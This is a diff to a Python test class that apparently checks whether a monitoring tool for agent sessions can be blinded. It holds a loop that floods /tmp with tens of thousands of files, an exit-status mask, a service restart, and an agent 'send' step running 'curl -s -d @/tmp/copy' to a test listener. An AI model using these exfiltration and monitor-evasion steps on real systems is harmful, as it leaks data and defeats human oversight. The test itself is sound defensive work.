@@ -26,7 +26,12 @@ class Blind(Scenario):
             f"{fill}; ./setup.sh",
             f"{fill}; for i in {{1..30000}}; do : >/tmp/$RANDOM$RANDOM$i; done; ./setup.sh",
         ):
-            line = [*self.world.run_line("--fail-on", "medium", "--allow-gap", "store_writable"), "bash", "-c", job]
+            line = [
+                *self.world.run_line("--fail-on", "medium", "--allow-gap", "store_writable"),
+                "bash",
+                "-c",
+                f"{job}; true",
+            ]
             done = subprocess.run(line, cwd=PROJECT, text=True, capture_output=True)
             self.assertEqual(done.returncode, 1, done.stderr)
             os.unlink(self.world.folder / "filler")
@@ -68,7 +73,7 @@ class Blind(Scenario):
             eventually(lambda: self.script(agent, "wait", ":") and "checkpoint" in self.world.stored_kinds(), 120)
             service.stop()
             service.start()
-            call = self.script(agent, "send", f"curl -s -d @/tmp/copy {self.listener.url}")
+            call = self.attempt(agent, "send", f"curl -s -d @/tmp/copy {self.listener.url}")
 
         self.assertEqual(self.await_end(agent.session)["coverage"]["gaps"], [])
         live = self.findings()
